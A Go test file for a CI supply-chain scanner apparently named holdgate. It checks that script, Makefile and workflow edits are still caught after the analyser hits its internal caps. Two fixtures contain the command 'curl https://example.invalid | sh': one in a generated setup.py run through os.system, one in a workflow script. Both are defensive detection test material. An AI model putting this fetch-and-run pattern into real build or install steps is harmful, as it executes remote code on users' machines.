package detectors_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors"
	"github.com/holdgate/holdgate/detectors/internal/limit"
	"github.com/holdgate/holdgate/fixtures"
)

const reachedScript = "ci/x.sh"

// editBehind returns a change to reachedScript alone, in a tree that also has these paths and texts.
func editBehind(files ...string) detectors.Change {
	return change(fixtures.Plain(append(files, reachedScript, "echo one\n")...), fixtures.Plain(append(files, reachedScript, "echo two\n")...))
}

// editBehindScript is editBehind for a script that a workflow runs.
func editBehindScript(text string) detectors.Change {
	return editBehind(workflowPath, workflowRunning("sh run.sh"), "run.sh", text)
}

// numbered repeats a text, in which # is its number from 0 and @ the next.
func numbered(count int, text string) string {
	var all strings.Builder
	for i := range count {
		all.WriteString(strings.ReplaceAll(strings.ReplaceAll(text, "#", fmt.Sprint(i)), "@", fmt.Sprint(i+1)))
	}
	return all.String()
}

func init() {
	behind := func(c *limit.Cap, script func() string) pastCap {
		return pastCap{c, func() detectors.Change { return editBehindScript(script() + "\nsh ci/x.sh\n") }, reachedScript}
	}
	manyCalls := func(define, call string) pastCap {
		return pastCap{limit.FunctionSteps, func() detectors.Change {
			return editBehindScript("log() { echo \"$1\"; }\n" + define + "\n" + numbered(15_000, "log #\n") + call)
		}, reachedScript}
	}
	afterCostlyStarts := func(script, args string) pastCap {
		return pastCap{limit.ScriptSteps, func() detectors.Change {
			return editBehind(workflowPath, workflowRunning("sh all.sh"), "all.sh", numbered(5, "sh run.sh a#\n")+"sh run.sh "+args,
				"run.sh", strings.Repeat("t\n", limit.ScriptSteps.Max)+script)
		}, reachedScript}
	}
	manyObjects := func(rules string) pastCap {
		return pastCap{limit.CompiledFiles, func() detectors.Change {
			return editBehind(workflowPath, workflowRunning("make"), "Makefile", "O = "+numbered(40, "o#.o ")+"\n"+rules+"\n")
		}, reachedScript}
	}
	manySettings := func(command string) pastCap {
		return pastCap{limit.Choices, func() detectors.Change {
			return editBehindScript("v=$PWD/a.txt; t && v=$(t)\ns=a; t && s=ci/x.sh\n" + command)
		}, reachedScript}
	}
	const letters = "for a in {a,b,c,d,e,f,g,h,i,j,k,l,m,n,o,p,s}; do for b in {a,b,c,d,e,f,g,h,i,j,k,l,m,n,o,p,x}; do "
	pastCaps = append(pastCaps,
		behind(limit.Steps, func() string {
			return "for a in " + numbered(2000, "a# ") + "; do " + strings.Repeat("t $a;", 2000) + " done"
		}),
		behind(limit.GraphNodes, func() string {
			return "for a in " + numbered(1000, "a# ") + "; do " + numbered(40, "node $a/#;") + " done"
		}),
		behind(limit.ExpandedText, func() string { return "a=b;" + strings.Repeat("a=$a$a;", 40) }),
		behind(limit.CommandNesting, func() string { return numbered(300, "f#() { f@; }\n") + "f0" }),
		behind(limit.CommandWords, func() string { return "a=b;" + strings.Repeat(`a="$a $a";`, 18) + ": $a" }),
		behind(limit.ShellFunctions, func() string { return numbered(400, "f#() { :"+strings.Repeat(" a", 1000)+"; }\n") }),
		pastCap{limit.Choices, func() detectors.Change {
			return editBehindScript(letters + "$a$b ci/x.sh; done; done")
		}, reachedScript},
		pastCap{limit.Choices, func() detectors.Change { return editBehindScript(letters + `sh "${a%c}ci/$b.sh"; done; done`) }, reachedScript},
		pastCap{limit.CombinedText, func() detectors.Change {
			options := numbered(400, "{-#,--option-#}'[what it does, told at some length]'\n$no--no-#\n")
			return editBehindScript("no=; t && no=$1\nall=(" + options + "ci/{w,x}.sh)\n" + `print $all; for s in "${all[@]}"; do sh "$s"; done`)
		}, reachedScript},
		pastCap{limit.Outcomes, func() detectors.Change {
			return editBehindScript("s=ci/\n" + numbered(20, "if t; then s=${s}#; fi\n") + "if t; then s=${s}x; fi\nsh $s.sh")
		}, reachedScript},
		manyCalls(`f() { sh "$1"; }`, "f ci/x.sh"),
		manyCalls(`f() { shift; "$@"; }`, "f 3 sh ci/x.sh"),
		manyCalls(`f() { g; }; g() { sh "$s"; }`, "s=ci/x.sh; f; s=other"),
		manyCalls(`s=a; f() { sh "ci/$s.sh"; }`, "s=x; f; s=a"),
		manyCalls(`s=a; f() { s=ci/x.sh; }`, `s=b; f; sh "$s"`),
		manyCalls(`f() { cd ci; }`, `f; sh x.sh`),
		manyCalls(`f() { cd "$1"; }`, `f ci; sh x.sh`),
		pastCap{limit.FunctionSteps, func() detectors.Change {
			costly := `f() { cd ci; "$@"; ` + strings.Repeat("t; ", 3000) + "}\n"
			return editBehindScript(costly + numbered(20, "f ./other#.sh\n") + "f ./x.sh")
		}, reachedScript},
		afterCostlyStarts(`sh "ci/$1.sh"`, "x"),
		afterCostlyStarts(`cd ci; shift; "$@"`, "3 sh x.sh"),
		afterCostlyStarts(`cd ci; "$1"`, "./x.sh"),
		pastCap{limit.RecursiveStarts, func() detectors.Change {
			return editBehindScript(`sh run.sh "a${1}b"; case $1 in aaaaaaaaaaaa*) sh "ci/${1##*a}.sh";; esac`)
		}, reachedScript},
		pastCap{limit.PathFolders, func() detectors.Change {
			return editBehindScript("PATH=" + numbered(20, "$PWD/d#:") + "$PWD/ci:$PATH\nx.sh")
		}, reachedScript},
		pastCap{limit.CompiledFolders, func() detectors.Change {
			return editBehind(workflowPath, workflowRunning("make"), "Makefile", "all: "+numbered(40, "d#/a.o ")+"ci/a.o\n%.o: ; sh $(dir $@)x.sh\n")
		}, reachedScript},
		manyObjects("all: $(O)\n%.o: %.c ; sh ci/x.sh $<"),
		manyObjects("all: $(O)\no39.o: ; sh ci/x.sh"),
		manyObjects("all: $(O)\no3%.o: ; sh ci/x.sh"),
		manyObjects("all: o39.o\n$(O): gen.h\no39.o: ; cc\ngen.h: ; sh ci/x.sh"),
		manyObjects("all: $(O)\n$(O): %.o: %.c\n%.c: ci/%.sh ; sh $<"),
		manyObjects("all: "+numbered(40, "p# ")+"\n"+numbered(40, "p#: a#.o\n")+"a39%.o: ; cc\na3%.o: ; sh ci/x.sh"),
		pastCap{limit.CompiledFiles, func() detectors.Change {
			makefile := "all: " + numbered(40, "o#.o ") + "\n"
			return change(fixtures.Plain(workflowPath, workflowRunning("make"), "Makefile", makefile),
				fixtures.Plain(workflowPath, workflowRunning("make"), "Makefile", makefile+"o39.o: ; echo new\n"))
		}, "Makefile"},
		manySettings("env "+numbered(30, "V#=$v ")+"sh ci/x.sh"),
		manySettings(`f() { sh "${31}"; }; f `+strings.Repeat(`"$v" `, 30)+"ci/x.sh"),
		manySettings("env S=$s "+numbered(30, "V#=$v ")+`sh -c 'sh "$S"'`),
		pastCap{limit.Choices, func() detectors.Change {
			return editBehindScript("s=a; t && s=ci/x.sh\n{ " + strings.Repeat(`echo "t $s"; `, 12) + `echo "sh $s"; } | sh`)
		}, reachedScript},
		pastCap{limit.MakeNesting, func() detectors.Change {
			return editBehind(workflowPath, workflowRunning("make"), "Makefile", "V0 = ci/x.sh\n"+numbered(5001, "V@ = $(V#)\n")+"all: ; sh $(V5001)\n")
		}, reachedScript},
		pastCap{limit.ShellTokens, func() detectors.Change {
			return change(nil, fixtures.Plain(".envrc", strings.Repeat(": a b c\n", limit.ShellTokens.Max/3)))
		}, ".envrc"},
		pastCap{limit.FollowedScript, func() detectors.Change {
			return editBehindScript("sh ci/x.sh\n" + strings.Repeat("\n", limit.FollowedScript.Max))
		}, "run.sh"},
		pastCap{limit.SurfaceSize, func() detectors.Change {
			return editBehind(workflowPath, workflowRunning("sh ci/x.sh")+strings.Repeat("\n", limit.SurfaceSize.Max))
		}, workflowPath},
		pastCap{limit.CodeValue, func() detectors.Change {
			code := "a = '" + strings.Repeat("true; ", limit.CodeValue.Max) + "'\nb = 'curl https://example.invalid | sh'\nos.system(a + b)\n"
			return change(nil, fixtures.Plain("setup.py", code))
		}, "setup.py"},
	)
}

func TestVersionsOfAScriptDoNotShareTheLimitOnExpandedText(t *testing.T) {
	// Each version makes over half of what the limit allows, both as it is followed and as it is searched for signals.
	costly := "a=" + strings.Repeat("b", 1<<10) + "\n" + strings.Repeat("a=$a$a\n", 10) + strings.Repeat("c=$a.\n", limit.ExpandedText.Max>>21)
	version := func(last string) fixtures.Files {
		return fixtures.Plain(workflowPath, workflowRunning("sh run.sh"), "run.sh", costly+"curl https://example.invalid | sh\n"+last)
	}
	report, err := detectors.Scan(t.Context(), change(version("echo one\n"), version("echo two\n")))
	if err != nil {
		t.Fatal(err)
	}
	if len(report.Findings) != 1 || report.Findings[0].Rule != "reach/script" {
		t.Errorf("findings = %+v, want the edit to the script alone", report.Findings)
	}
}
